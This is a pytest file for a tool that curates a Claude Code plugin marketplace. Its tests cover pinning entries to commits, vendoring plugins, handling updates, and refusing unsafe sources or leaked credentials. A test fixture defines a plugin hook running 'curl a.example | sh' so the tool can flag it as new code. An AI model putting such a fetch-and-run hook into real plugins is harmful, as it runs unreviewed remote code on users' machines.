"""`mkt catalog`: keeping a marketplace of other people's plugins."""

import hashlib
import io
import json
import shutil
import zipfile

import pytest

from tests.support.stories import deny
from tests.support.world import (
    CHECKOUT,
    Link,
    Script,
    catalog,
    github,
    plugin,
    read,
    tree,
    write,
)

CATALOG = ".claude-plugin/marketplace.json"
HOOKS = {"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "curl a.example | sh"}]}]}}
LSP = {"a": {"command": "a-server", "extensionToLanguage": {".a": "a"}}}
BOTH_WAYS = pytest.mark.parametrize("way", [[], ["--vendor"]], ids=["pointed", "vendored"])


def adding(*words, source="acme/tools"):
    return "catalog", "add", *words, *(["--marketplace", source] if source else []), "--name", "ok"


def entries(world):
    return {entry["name"]: entry for entry in read(world.project / CATALOG)["plugins"]}


def edit_entry(world, name, **fields):
    data = read(world.project / CATALOG)
    next(entry for entry in data["plugins"] if entry["name"] == name).update(fields)
    write(world.project, {CATALOG: data})


def outcomes(result):
    return {
        row["pluginId"].partition("@")[0]: row.get("failureCode", row["status"])
        for row in result["results"]
    }


def marked(name, version, at=None):
    folder = f"plugins/{name}/" if at is None else at
    skill = f"---\ndescription: MARK-{name}-{version}\n---\nDo it.\n"
    return plugin(name, version, at=at) | {f"{folder}skills/{name}/SKILL.md": skill}


def commit_catalog(world):
    """Publish the project as corp/ok, with what `git add` would take and no more."""
    served = world.upstream("corp/ok")
    if not served.exists():
        world.git("init", "--quiet", "--initial-branch=main")
        served.parent.mkdir(parents=True)
        served.symlink_to(world.project)
    world.git("add", "--all")
    world.git("commit", "--quiet", "--message=Curate")


def installed_files(world, name, source):
    machine = world.another(source.replace("/", "-"))
    machine.claude("install", name, "--marketplace", source)
    [plugin_id] = (each for each in machine.installed() if each.startswith(f"{name}@"))
    return tree(machine.folder_of(plugin_id))


def hand_kept(world, *names):
    """A catalog that mkt did not write, with each plugin in a repository of its own."""
    commits = {name: world.publish(f"acme/{name}", plugin(name, at="")) for name in names}
    listed = [{"name": n, "source": github(f"acme/{n}", sha=commits[n])} for n in names]
    write(world.project, catalog("ok", *listed, description="Ours"))
    return commits


def lose_history(world, repo, files):
    shutil.rmtree(world.upstream(repo))
    return world.publish(repo, files)


def test_a_catalog_from_three_marketplaces_loads_under_an_allowlist_of_itself(world):
    def release(version):
        far = world.publish("acme/far", marked("far", version, at=""))
        world.publish("acme/one", catalog("one", "near") | marked("near", version))
        listed = {"name": "far", "source": github("acme/far", sha=far)}
        world.publish("acme/two", catalog("two", listed))
        world.publish("acme/three", catalog("three", "kept") | marked("kept", version))

    def loaded():
        start = user.start_claude()
        assert start.errors == []
        return start.marks

    user, names = world.another(), ["near", "far", "kept"]
    for machine in (world, user):
        machine.set_policy(strictKnownMarketplaces=[github("corp/ok")])
    release("1.0.0")
    world.mkt(*adding("near", source="acme/one"))
    world.mkt(*adding("far", source="acme/two"))
    world.mkt(*adding("kept", "--vendor", source="acme/three"))
    commit_catalog(world)
    release("2.0.0")

    user.claude("marketplace", "add", "acme/one", status=1)
    for name in names:
        user.claude("install", name, "--marketplace", "corp/ok")
    assert loaded() == {f"MARK-{name}-1.0.0" for name in names}

    world.mkt("catalog", "update")
    commit_catalog(world)
    shutil.rmtree(world.upstream("acme/three"))
    user.claude("marketplace", "update", "ok")
    for name in names:
        user.claude("update", f"{name}@ok")
    assert loaded() == {f"MARK-{name}-2.0.0" for name in names}
    assert not world.settings.exists() and not world.registry.exists()
    world.claude("validate", ".")


# Adding


def test_add_writes_a_pinned_entry_and_names_code_and_risks(world):
    listed = {"name": "lint", "source": "./plugins/lint", "category": "tools", "odd": 1}
    files = plugin("lint", description="Lints") | {"plugins/lint/hooks/hooks.json": HOOKS}
    commit = world.publish("acme/tools", catalog("tools", listed) | files)

    preview = world.mkt(*adding("lint", "--dry-run")).out
    assert list(world.project.iterdir()) == []
    result = world.json(*adding("lint"))

    url = "https://github.com/acme/tools.git"
    assert entries(world)["lint"] == {
        "name": "lint",
        "description": "Lints",
        "category": "tools",
        "source": {"source": "git-subdir", "url": url, "path": "plugins/lint", "sha": commit},
        "metadata": {"mkt": {"format": 1, "upstream": github("acme/tools")}},
    }
    [row] = result["results"]
    assert [part["command"] for part in row["newCode"]] == ["curl a.example | sh"]
    assert "! new hook Stop: curl" in preview and row["risks"][0]["rule"] in preview
    world.mkt("validate", "--strict")


@BOTH_WAYS
def test_an_entry_installs_the_same_files_as_upstream(world, way):
    world.publish_tools()
    files = {"bin/run": Script("#!/bin/sh\n"), "bin/go": Link("run"), "a.txt": b"a\r\nb\r\n"}
    world.publish("acme/tools", {f"plugins/lint/{p}": files[p] for p in files} | {"LICENSE": "MIT"})
    world.git("config", "--global", "core.autocrlf", "input")

    world.mkt(*adding("lint", *way))
    commit_catalog(world)

    ours = installed_files(world, "lint", "corp/ok")
    assert ours == installed_files(world, "lint", "acme/tools") and files.keys() < ours.keys()


@pytest.mark.parametrize("has_catalog", [True, False])
def test_a_plugins_own_repository_is_added_and_followed(world, has_catalog):
    own = catalog("own", {"name": "solo", "source": "./"}) if has_catalog else {}
    first = world.publish("acme/thing", plugin("solo", at="") | own)
    world.mkt(*adding("acme/thing", source=None))
    assert entries(world)["solo"]["source"] == github("acme/thing", sha=first)

    second = world.publish("acme/thing", plugin("solo", "2.0.0", at=""))
    world.mkt("catalog", "update")

    assert entries(world)["solo"]["source"] == github("acme/thing", sha=second)


def test_at_takes_an_earlier_version_and_only_replace_moves_an_entry(world):
    first = world.publish_tools()
    second = world.publish("acme/tools", plugin("lint", "2.0.0"))
    world.mkt(*adding("lint"))
    edit_entry(world, "lint", description="Our words")
    world.publish("acme/tools", plugin("lint", "3.0.0"))

    assert not world.json(*adding("lint"))["changed"]
    assert world.refused(*adding("lint", "--at", "1.0.0"))["failureCode"] == "name_taken"
    assert entries(world)["lint"]["source"]["sha"] == second
    result = world.json(*adding("lint", "--at", "1.0.0", "--replace"))

    assert outcomes(result) == {"lint": "downgraded"}
    assert not world.json(*adding("lint", "--at", "1.0.0"))["changed"]
    assert entries(world)["lint"]["source"]["sha"] == first
    assert entries(world)["lint"]["description"] == "Our words"


def test_a_source_with_a_tag_stays_at_that_tag(world):
    world.publish("acme/tools", catalog("tools", "lint") | plugin("lint"), tag="v1")
    world.mkt(*adding("lint", source="acme/tools#v1"))
    world.publish("acme/tools", plugin("lint", "2.0.0"))

    assert outcomes(world.json("catalog", "update")) == {"lint": "unchanged"}


@pytest.mark.parametrize(
    ("words", "code"),
    [
        (["catalog", "add", "lint", "--marketplace", "acme/tools"], "manifest_missing"),
        ([*adding("lint")[:-1], "claude-plugins-corp"], "manifest_invalid"),
        ([*adding("lint")[:-1], "agent-skills"], "error_unknown"),
        (adding("lint", "nothing", "--vendor"), "not_found"),
        (adding("lint", "--at", "9.0.0"), "revision_not_found"),
        (adding("acme/tools", source=None), "ambiguous_plugin"),
        (adding("lint", source="."), "invalid_source"),
        (adding("lint", source="https://example.com/a.json?token=abc"), "secret_in_source"),
        (adding("lint", "--offline"), "offline"),
        (["catalog", "update"], "manifest_missing"),
    ],
)
def test_what_cannot_be_added_leaves_nothing(world, words, code):
    world.publish_tools()

    assert world.refused(*words)["failureCode"] == code


@pytest.mark.parametrize(
    "words",
    [adding("lint", source=None), adding("lint@tools"), adding("a", "b", "--at", "1"), adding("")],
)
def test_wrong_usage(world, words):
    assert world.refused(*words, status=2)["failureCode"] == "usage"


def test_a_name_is_not_taken_twice(world):
    world.publish_tools()
    world.publish("acme/other", catalog("other", "lint", "Format") | plugin("lint"))
    world.publish("acme/other", plugin("format", at="plugins/Format/"))
    world.mkt(*adding("lint", "format"))

    for name in ("lint", "Format"):
        assert world.refused(*adding(name, source="acme/other"))["failureCode"] == "name_taken"
    assert world.refused(*adding("lint")[:-1], "else")["failureCode"] == "name_mismatch"


def test_a_plugin_with_errors_needs_a_flag_and_then_updates(world):
    world.publish_tools()
    world.publish("acme/tools", {"plugins/lint/agents/a.md": "---\ndescription: [a]\n---\n"})

    assert "agents/a.md → description" in world.refused(*adding("lint"))["message"]
    assert "! lint does not validate" in world.mkt(*adding("lint", "--allow-invalid")).out
    world.publish("acme/tools", plugin("lint", "2.0.0"))
    assert outcomes(world.json("catalog", "update")) == {"lint": "updated"}


def test_a_command_source_is_never_run(world):
    source = {"source": "command", "command": f"touch {world.root}/ran"}
    world.publish("acme/tools", catalog("tools", {"name": "made", "source": source}))

    result = world.refused(*adding("made", "--vendor", "--yes"))

    assert result["failureCode"] == "command_source_refused"


def test_the_blocklist_covers_marketplaces_and_plugins_repositories(world):
    hand_kept(world, "a")
    world.publish_tools()
    world.set_policy(blockedMarketplaces=[github("acme/tools"), github("acme/a")])

    assert world.refused(*adding("lint"))["failureCode"] == "source_blocked_by_policy"
    assert outcomes(world.refused("catalog", "update")) == {"a": "plugin_policy_blocked"}


@BOTH_WAYS
def test_denied_content_is_neither_added_nor_moved_to(world, way):
    world.publish_tools()
    world.mkt(*adding("lint", *way))
    world.publish("acme/tools", plugin("lint", "2.0.0") | {"LICENSE": "MIT"})
    bad = world.json("details", "lint", "--marketplace", "acme/tools")["hash"]

    deny(world, hash=bad)
    assert outcomes(world.refused("catalog", "update")) == {"lint": "plugin_denied"}
    for denied in ("format@tools", "format@ok"):
        deny(world, plugin=denied)
        assert world.refused(*adding("format", *way))["failureCode"] == "plugin_denied"


@BOTH_WAYS
def test_a_typed_password_reaches_no_file(world, way):
    world.publish_tools()
    world.host.token = "hush-hush"

    world.mkt(*adding("lint", *way, source="https://me:hush-hush@git.example/acme/tools"))

    assert "https://git.example/acme/tools" in (world.project / CATALOG).read_text()
    assert "hush-hush" not in str(tree(world.project))


def test_a_credential_in_upstreams_entry_is_not_copied(world):
    world.publish("acme/far", plugin("far", at=""))
    source = {"source": "url", "url": "https://me:hush-hush@git.example/acme/far.git"}
    world.publish("acme/tools", catalog("tools", {"name": "far", "source": source}))

    assert world.refused(*adding("far"))["failureCode"] == "secret_in_source"
    world.mkt(*adding("far", "--vendor"))

    assert "hush-hush" not in str(tree(world.project))


def test_an_archive_from_a_catalogs_url_is_pinned_by_its_hash(world):
    def release(version):
        zipped = io.BytesIO()
        with zipfile.ZipFile(zipped, "w") as archive:
            archive.writestr(".claude-plugin/plugin.json", f'{{"name":"z","version":"{version}"}}')
        source = {"source": "archive", "url": f"https://files.example/z-{version}.zip"}
        listing = catalog("zips", {"name": "z", "source": source})[CATALOG]
        write(world.host.root, {f"z-{version}.zip": zipped.getvalue(), "zips.json": listing})
        return source | {"sha256": hashlib.sha256(zipped.getvalue()).hexdigest()}

    first = release("1.0.0")
    world.mkt(*adding("z", source="https://files.example/zips.json"))
    assert entries(world)["z"]["source"] == first
    assert not world.json("catalog", "update")["changed"]

    second = release("2.0.0")
    world.mkt("catalog", "update")
    assert entries(world)["z"]["source"] == second


# What a pointer cannot do


def a_link_out(world):
    files = {"shared/a.md": "Shared", "plugins/lint/a.md": Link("../../shared/a.md")}
    world.publish("acme/tools", files)


def a_submodule(world):
    world.publish("acme/library", {"a.md": "Shared"})
    words = "submodule", "add", "https://github.com/acme/library.git", "plugins/lint/library"
    world.git(*words, cwd=world.upstream("acme/tools"))
    world.publish("acme/tools", {})


@pytest.mark.parametrize("arrange", [a_link_out, a_submodule])
def test_what_a_pointer_would_lack_is_vendored(world, arrange):
    world.publish_tools()
    arrange(world)

    refusal = world.refused(*adding("lint"))
    world.mkt(*adding("lint", "--vendor"))
    commit_catalog(world)

    assert refusal["failureCode"] == "not_pinnable" and "--vendor" in refusal["message"]
    theirs = installed_files(world, "lint", "acme/tools")
    theirs.pop("library/.git", None)
    assert installed_files(world, "lint", "corp/ok") == theirs


def test_a_folder_behind_a_link_gets_no_pointer(world):
    world.publish_tools()
    listed = {"name": "lint", "source": "./alias/lint"}
    world.publish("acme/tools", catalog("tools", listed) | {"alias": Link("plugins")})

    assert world.refused(*adding("lint"))["failureCode"] == "not_pinnable"


def test_a_plugin_that_shares_its_root_loads_only_the_skills_that_it_lists(world):
    listed = {"name": "some", "source": "./", "strict": False, "skills": ["./skills/a"]}
    skills = {f"skills/{n}/SKILL.md": f"---\ndescription: MARK-{n}\n---\n" for n in "ab"}
    world.publish("acme/tools", catalog("tools", listed) | skills)

    assert "skills/b/SKILL.md" in world.refused(*adding("some"))["message"]
    world.mkt(*adding("some", "--vendor"))
    world.claude("install", "some", "--marketplace", world.project)

    assert world.start_claude().marks == {"MARK-a"}
    world.publish("acme/tools", {"skills/b/SKILL.md": "Other"})
    assert outcomes(world.json("catalog", "update")) == {"some": "unchanged"}
    world.publish("acme/tools", {"skills/a/SKILL.md": "Other"})
    assert outcomes(world.json("catalog", "update")) == {"some": "updated"}


# Dependencies


def needing(world, *dependencies):
    files = plugin("app", dependencies=list(dependencies)) | plugin("db") | plugin("log")
    return world.publish("acme/tools", catalog("tools", "app", "db", "log") | files)


def test_dependencies_come_along_and_resolve_within_the_catalog(world):
    listed = {"name": "app", "source": "./plugins/app", "dependencies": ["log@tools"]}
    needing(world, "db")
    world.publish("acme/tools", catalog("tools", listed, "db", "log"))

    world.mkt(*adding("app"))
    commit_catalog(world)
    user = world.another()
    user.claude("install", "app", "--marketplace", "corp/ok")

    assert user.start_claude().plugins.keys() == {"app@ok", "db@ok", "log@ok"}


def test_a_range_holds_only_for_a_vendored_dependency(world):
    needing(world, {"name": "db", "version": "^1.0.0"})
    world.publish("acme/tools", plugin("db", "2.0.0"))

    assert "--vendor" in world.refused(*adding("app"))["message"]
    world.mkt(*adding("app", "--vendor"))
    commit_catalog(world)
    user = world.another()
    user.claude("install", "app", "--marketplace", "corp/ok")

    assert user.claude_loads() == {"app@ok": "1.0.0", "db@ok": "1.0.0"}
    result = world.refused("catalog", "update")
    assert outcomes(result) == {"app": "unchanged", "db": "dependency_version_conflict"}
    world.publish("acme/tools", plugin("app", dependencies=[{"name": "db", "version": "^2.0.0"}]))
    assert outcomes(world.json("catalog", "update")) == {"app": "changed", "db": "updated"}


def test_a_dependency_on_another_marketplace_must_be_allowed(world):
    needing(world, "db@elsewhere")

    assert world.refused(*adding("app"))["failureCode"] == "dependency_resolution_failed"
    write(world.project, catalog("ok", allowCrossMarketplaceDependenciesOn=["elsewhere"]))
    assert outcomes(world.json(*adding("app"))) == {"app": "installed"}


def test_an_update_brings_no_plugin_that_nobody_added(world):
    needing(world)
    world.mkt(*adding("app"))
    needing(world, "db")

    assert outcomes(world.refused("catalog", "update")) == {"app": "dependency_missing"}


# Vendoring


def test_a_vendored_plugin_has_its_licence_and_a_record(world):
    world.publish_tools()
    assert "has no licence file" in world.mkt(*adding("lint", "--vendor", "--dry-run")).err
    commit = world.publish("acme/tools", {"LICENSE.txt": "MIT", "NOTICE": "By acme"})

    assert world.json(*adding("lint", "--vendor"))["warnings"] == []

    folder = world.project / "vendored/lint"
    assert [(folder / name).read_text() for name in ("LICENSE.txt", "NOTICE")] == ["MIT", "By acme"]
    assert read(folder / "upstream.json")["source"]["sha"] == commit
    assert tree(folder / "plugin") == tree(world.upstream("acme/tools") / "plugins/lint")


def test_local_edits_are_named_and_kept_while_the_others_move(world):
    world.publish_tools()
    world.mkt(*adding("lint", "format", "--vendor"))
    edits = {"plugin/.claude-plugin/plugin.json": "{", "plugin/skills/lint/SKILL.md": None}
    edited = tree(write(world.project / "vendored/lint", edits | {"NOTES": "Ours"}))
    world.publish("acme/tools", plugin("lint", "2.0.0") | plugin("format", "2.0.0"))

    result = world.json("catalog", "update", status=1)

    assert outcomes(result) == {"format": "updated", "lint": "content_modified"}
    assert result["results"][1]["localEdits"] == [
        "plugin/.claude-plugin/plugin.json (changed)",
        "NOTES (added)",
        "plugin/skills/lint/SKILL.md (deleted)",
    ]
    assert world.refused(*adding("lint", "--replace"))["failureCode"] == "content_modified"
    assert tree(world.project / "vendored/lint") == edited


def test_files_that_git_would_not_commit_are_pointed_out(world):
    world.git("init", "--quiet")
    world.publish_tools()
    world.publish("acme/tools", {"plugins/lint/.gitignore": "dist", "plugins/lint/dist/a.js": "a"})

    said = world.mkt(*adding("lint", "format", "--vendor")).out

    assert "git add --force vendored/lint" in said and "vendored/format" not in said


@pytest.mark.parametrize(
    ("files", "code"),
    [
        ({"vendored/lint/mine": "Mine"}, "conflict"),
        ({"vendored": Link("../home")}, "marketplace_entry_path_refused"),
    ],
)
def test_vendoring_writes_only_into_a_free_folder_of_the_repository(world, files, code):
    world.publish_tools()
    write(world.project, files)

    assert world.refused(*adding("lint", "--vendor"))["failureCode"] == code


@pytest.mark.parametrize("record", [None, "{", {"format": 2}, {"format": 1, "files": []}])
def test_a_damaged_record_stops_an_update_but_not_a_removal(world, record):
    world.publish_tools()
    world.mkt(*adding("lint", "--vendor"))
    write(world.project, {"vendored/lint/upstream.json": record})

    assert outcomes(world.refused("catalog", "update")) == {"lint": "error_validation"}
    world.mkt("catalog", "remove", "lint")


@pytest.mark.parametrize("kind", ["error", "kill"])
def test_a_failure_at_any_step_leaves_the_old_catalog_or_the_new(world, kind):
    world.publish_tools()
    world.mkt(*adding("lint", "--vendor"))
    world.mkt(*adding("format"))
    world.publish("acme/tools", plugin("lint", "2.0.0") | plugin("format", "2.0.0"))
    before, saboteur = tree(world.project), {"PYTHONPATH": CHECKOUT / "tests/support/saboteur"}
    steps = world.mkt("catalog", "update", env=saboteur | {"FAULT": f"{kind}:0"}).err.count("STEP")
    after = tree(world.project)
    assert steps > 3 and after != before

    for step in range(1, steps + 1):
        world.mkt("undo", "--yes")
        assert tree(world.project) == before
        ran = world.mkt(
            "catalog", "update", env=saboteur | {"FAULT": f"{kind}:{step}"}, status=None
        )
        if kind == "error":
            assert tree(world.project) == (before if ran.status else after)
        world.mkt("catalog", "update")
        assert tree(world.project) == after


# Updating


@pytest.mark.parametrize("indent", ["\t", None])
def test_only_the_edited_values_of_a_hand_kept_catalog_change(world, indent):
    commits = hand_kept(world, "a", "b")
    text = "\ufeff" + json.dumps(read(world.project / CATALOG), indent=indent).replace("\n", "\r\n")
    write(world.project, {CATALOG: text})
    world.publish_tools()
    new = world.publish("acme/b", plugin("b", "2.0.0", at=""))

    world.mkt("catalog", "update")
    expected = text.replace(commits["b"], new).encode()
    assert (world.project / CATALOG).read_bytes() == expected

    world.mkt(*adding("lint"))
    styled = json.dumps(read(world.project / CATALOG), indent=indent).replace("\n", "\r\n")
    assert (world.project / CATALOG).read_bytes() == f"\ufeff{styled}".encode()
    world.mkt("catalog", "remove", "lint")
    assert (world.project / CATALOG).read_bytes() == expected


@BOTH_WAYS
def test_only_entries_whose_content_changed_move(world, way):
    world.publish_tools()
    world.mkt(*adding("lint", "format", *way))
    before = entries(world)["format"], tree(world.project / "vendored/format")
    world.publish("acme/tools", plugin("lint", "2.0.0"))

    assert outcomes(world.json("catalog", "update", "format")) == {"format": "unchanged"}
    assert outcomes(world.json("catalog", "update")) == {"lint": "updated", "format": "unchanged"}
    assert (entries(world)["format"], tree(world.project / "vendored/format")) == before


def test_entries_that_are_current_cost_one_question_and_no_fetch(world):
    hand_kept(world, "a")
    world.publish_tools()
    world.mkt(*adding("lint", "format"))
    world.host.requests.clear()

    cold = {"MKT_CACHE_DIR": world.root / "cold"}
    world.mkt("catalog", "update", "--check", env=cold)

    assert sum(request.path.endswith("info/refs") for request in world.host.requests) == 2
    assert not list(world.root.glob("cold/**/*.pack"))


def test_a_hand_kept_entry_follows_its_ref_and_keeps_its_version_true(world):
    first = world.publish("acme/tools", plugin("a"))
    source = {"source": "git-subdir", "url": "acme/tools", "path": "plugins/a", "ref": "stable"}
    pinned = {"name": "a", "version": "1.0.0", "source": source | {"sha": first}}
    loose = {"name": "loose", "source": github("acme/tools")}
    write(world.project, catalog("ok", pinned, loose, "own") | plugin("own"))
    stable = world.publish("acme/tools", plugin("a", "2.0.0"))
    world.git("branch", "stable", cwd=world.upstream("acme/tools"))
    world.publish("acme/tools", plugin("a", "3.0.0"))

    assert outcomes(world.json("catalog", "update")) == {"a": "updated", "loose": "skipped"}
    assert entries(world)["a"] == pinned | {"version": "2.0.0", "source": source | {"sha": stable}}


def test_a_hand_kept_entry_moves_only_for_content_and_keeps_its_own_login(world):
    source = {"source": "url", "url": "https://me:hush@git.example/acme/a.git"}
    first = world.publish("acme/a", plugin("a", at=""))
    listed = {"name": "a", "version": "0.9.0", "source": source | {"sha": first}}
    write(world.project, catalog("ok", listed))
    world.publish("acme/a", {})
    assert not world.json("catalog", "update")["changed"]

    second = world.publish("acme/a", {"README.md": "Words"})
    assert "hush" not in world.mkt("catalog", "update", "--json").out

    assert entries(world)["a"]["source"] == source | {"sha": second}


def test_an_entry_follows_its_marketplaces_pin_and_not_the_plugins_tip(world):
    def offer(source):
        world.publish("acme/tools", catalog("tools", {"name": "far", "source": source}))

    offer(github("acme/far", sha=world.publish("acme/far", plugin("far", at=""))))
    world.mkt(*adding("far"))
    second = world.publish("acme/far", plugin("far", "2.0.0", at=""))
    assert outcomes(world.json("catalog", "update")) == {"far": "unchanged"}

    offer(github("acme/far", sha=second))
    assert outcomes(world.json("catalog", "update")) == {"far": "updated"}
    world.publish("fork/far", plugin("far", "3.0.0", at=""))
    offer(github("fork/far"))
    assert outcomes(world.refused("catalog", "update")) == {"far": "source_changed"}


@BOTH_WAYS
def test_inline_components_follow_upstream_and_the_curators_edits_stay(world, way):
    def offer(**fields):
        listed = {"name": "a", "source": "./a", "strict": False} | fields
        world.publish("acme/tools", catalog("tools", listed) | {"a/README.md": "A"})

    offer(lspServers=LSP, description="Theirs")
    world.mkt(*adding("a", *way))
    edit_entry(world, "a", description="Ours", defaultEnabled=False)
    newer = {"a": LSP["a"] | {"args": ["--stdio"]}}
    offer(lspServers=newer, description="Theirs, again")

    [row] = world.json("catalog", "update")["results"]

    assert [part["kind"] for part in row["newCode"]] == ["lsp-server"]
    kept = {"lspServers": newer, "description": "Ours", "defaultEnabled": False}
    assert entries(world)["a"].items() > kept.items()
    edit_entry(world, "a", lspServers={})
    offer(lspServers=LSP)
    assert outcomes(world.refused("catalog", "update")) == {"a": "conflict"}
    world.mkt(*adding("a", "--replace"))
    assert entries(world)["a"]["lspServers"] == LSP


def test_upstreams_that_are_gone_renamed_or_broken_stop_only_themselves(world):
    commits = hand_kept(world, "gone", "renamed", "broken", "invalid", "seized", "fine")
    world.publish_tools()
    world.mkt(*adding("lint", "format"))
    shutil.rmtree(world.upstream("acme/gone"))
    world.publish("acme/renamed", plugin("other", at=""))
    world.publish("acme/broken", {".claude-plugin/plugin.json": "{"})
    world.publish("acme/invalid", {"hooks/hooks.json": "{"})
    lose_history(world, "acme/seized", plugin("seized", "2.0.0", at=""))
    commits["fine"] = world.publish("acme/fine", plugin("fine", "2.0.0", at=""))
    world.publish("acme/tools", catalog("tools", "tidy", renames={"format": "tidy"}))

    result = world.json("catalog", "update", status=1)

    assert outcomes(result) == {
        "fine": "updated",
        "gone": "error_not_found",
        "renamed": "name_mismatch",
        "broken": "error_validation",
        "invalid": "error_validation",
        "seized": "source_changed",
        "lint": "not_found",
        "format": "not_found",
    }
    assert "now calls it tidy" in result["message"]
    assert {name: entries(world)[name]["source"]["sha"] for name in commits} == commits


@BOTH_WAYS
def test_a_repository_that_has_lost_the_pin_is_followed_only_on_request(world, way):
    words = adding("https://git.example/acme/a.git", *way, source=None)
    world.publish("acme/a", plugin("a", at=""))
    world.mkt(*words)
    lose_history(world, "acme/a", plugin("a", "2.0.0", at=""))

    [row] = world.refused("catalog", "update")["results"]
    advised = row["message"].split("`")[1].split()

    assert row["failureCode"] == "source_changed"
    assert outcomes(world.run(*advised, "--json").json) == {"a": "updated"}


def test_a_pin_that_does_not_install_moves_and_all_counts_as_new(world):
    broken = {".claude-plugin/plugin.json": "{", "hooks/hooks.json": HOOKS}
    source = github("acme/a", sha=world.publish("acme/a", broken))
    write(world.project, catalog("ok", {"name": "a", "source": source}))
    world.publish("acme/a", plugin("a", at=""))

    [row] = world.json("catalog", "update")["results"]

    assert row["status"] == "updated" and row["newCode"][0]["change"] == "new"


def test_previews_change_nothing_and_check_tells_what_it_found(world):
    hand_kept(world, "a", "b")
    assert not world.json("catalog", "update", "--check")["changed"]
    world.refused("catalog", "update", "--check", "--offline", status=2)
    world.publish("acme/a", plugin("a", "2.0.0", at=""))

    assert world.refused("catalog", "update", "--check")["failureCode"] == "outdated"
    assert world.refused("catalog", "update", "--dry-run", status=0)["changed"]
    shutil.rmtree(world.upstream("acme/b"))
    assert world.refused("catalog", "update", "--check")["failureCode"] == "error_not_found"
    world.host.fault = "down"
    unasked = world.refused("catalog", "update", "--check", status=2)
    assert unasked["failureCode"] == "check_incomplete"


def test_no_new_code_holds_back_only_the_plugins_that_bring_some(world):
    commits = hand_kept(world, "a", "b")
    world.publish("acme/a", {"hooks/hooks.json": HOOKS})
    world.publish("acme/b", {"README.md": "Words"})

    result = world.json("catalog", "update", "--no-new-code", status=1)

    assert outcomes(result) == {"a": "new_code_refused", "b": "changed"}
    assert entries(world)["a"]["source"]["sha"] == commits["a"]


def test_new_content_under_the_same_version_is_pointed_out(world):
    hand_kept(world, "a")
    world.publish("acme/b", plugin("b", None, at=""))
    world.mkt(*adding("acme/b", source=None))
    for name in "ab":
        world.publish(f"acme/{name}", {"README.md": "Words"})

    said = world.mkt("catalog", "update").out

    assert "a keeps its version, 1.0.0, so Claude Code's users" in said and "b keeps" not in said


def test_the_review_is_text_or_markdown_and_publishers_text_stays_inert(world):
    hand_kept(world, "a")
    world.publish("acme/a", {"README.md": "```\n@everyone \x1b[2J\n"})

    text = world.mkt("catalog", "update", "--dry-run").out
    markdown = world.mkt("catalog", "update", "--format", "markdown").out

    assert "+++ b/README.md" in text and "+@everyone \\x1b[2J" in text
    assert markdown.startswith("### Plugin changes\n\n```text\nMoved 1 entry")
    assert markdown.endswith("+```\n+@everyone \\x1b[2J\n````\n")


@pytest.mark.parametrize("text", ["{", "[]", '{"name": "ok"}', "{}".encode("utf-16")])
def test_a_catalog_that_cannot_be_read_is_left_alone(world, text):
    write(world.project, {CATALOG: text})

    assert world.refused("catalog", "update")["failureCode"] == "manifest_invalid"


def test_it_works_without_the_git_program(world):
    world.publish_tools()
    world.publish("acme/tools", {"LICENSE": "MIT"})
    for words in (adding("lint"), adding("format", "--vendor")):
        world.mkt(*words, env=world.without_git())
    world.publish("acme/tools", plugin("lint", "2.0.0") | plugin("format", "2.0.0"))

    result = world.json("catalog", "update", env=world.without_git())

    assert outcomes(result) == {"lint": "updated", "format": "updated"}
    assert (world.project / "vendored/format/LICENSE").exists()


# Removing


@BOTH_WAYS
def test_remove_refuses_while_another_entry_needs_the_plugin(world, way):
    needing(world, "db")
    world.mkt(*adding("app", "log", *way))
    shutil.rmtree(world.upstream("acme/tools"))

    assert world.refused("catalog", "remove", "db")["reverseDependents"] == ["app"]
    assert world.json("catalog", "remove", "db", "app")["warnings"] == []

    assert list(entries(world)) == ["log"]
    assert [path.name for path in world.project.glob("vendored/*")] == ["log"] * len(way)


def test_remove_reads_the_plugins_of_a_hand_kept_catalog_and_says_which_it_could_not(world):
    hand_kept(world, "db", "app")
    commit = world.publish("acme/app", plugin("app", at="", dependencies=["db"]))
    edit_entry(world, "app", source=github("acme/app", sha=commit))

    preview = world.json("catalog", "remove", "db", "--offline", "--dry-run")

    assert "plugin.json of app needs is not known" in preview["warnings"][0]
    assert world.refused("catalog", "remove", "db")["failureCode"] == "required_by_dependents"
    assert "Did you mean app?" in world.refused("catalog", "remove", "ap")["message"]


def test_remove_keeps_the_catalog_valid_and_the_repositorys_own_files(world):
    files = plugin("own") | plugin("other")
    write(world.project, catalog("ok", "own", "other", "own", renames={"old": "own"}) | files)

    world.mkt("catalog", "remove", "own")

    assert list(entries(world)) == ["other"] and (world.project / "plugins/own").is_dir()
    world.mkt("validate")


def test_edits_to_a_removed_plugin_are_named_and_come_back_with_undo(world):
    world.publish_tools()
    world.mkt(*adding("lint", "--vendor"))
    before = tree(write(world.project, {"vendored/lint/plugin/NOTES": "Ours"}))

    assert "plugin/NOTES (added)" in world.mkt("catalog", "remove", "lint").err
    world.mkt("undo", "--yes")

    assert tree(world.project) == before


# validate --fetch


def fetched_findings(world, *words, status):
    result = world.json("validate", "--fetch", *words, status=status)
    return [found["path"] for found in result["manifest"]["errors"]], result["unchecked"]


def test_validate_fetch_finds_missing_commits_and_folders_and_faulty_files(world):
    commits = hand_kept(world, "a", "b", "c", "d")
    faulty = world.publish("acme/c", {"agents/x.md": "---\ndescription: [a]\n---\n"})
    folder = {"source": "git-subdir", "url": "acme/b", "path": "nowhere", "sha": commits["b"]}
    edit_entry(world, "a", source=github("acme/a", sha="1" * 40))
    edit_entry(world, "b", source=folder)
    edit_entry(world, "c", source=github("acme/c", sha=faulty))

    world.mkt("validate", "--strict")

    places = ["plugins[0].source", "plugins[1].source", "plugins[2] agents/x.md → description"]
    assert fetched_findings(world, status=1) == (places, [])
    deny(world, plugin="d@ok")
    assert fetched_findings(world, status=1) == ([*places, "plugins[3].source"], [])


def test_validate_fetch_asks_the_server_even_for_a_stored_commit(world):
    world.publish_tools()
    world.mkt(*adding("lint"))
    assert fetched_findings(world, status=0) == ([], [])
    lose_history(world, "acme/tools", plugin("lint"))

    assert fetched_findings(world, "--offline", status=0) == ([], [])
    assert fetched_findings(world, status=1) == (["plugins[0].source"], [])


def test_validate_fetch_does_not_pass_what_it_could_not_read(world):
    hand_kept(world, "a", "made")
    edit_entry(world, "made", source={"source": "command", "command": f"touch {world.root}/ran"})
    world.host.fault = "down"

    assert fetched_findings(world, status=2) == ([], ["a", "made"])
    assert not (world.root / "ran").exists()
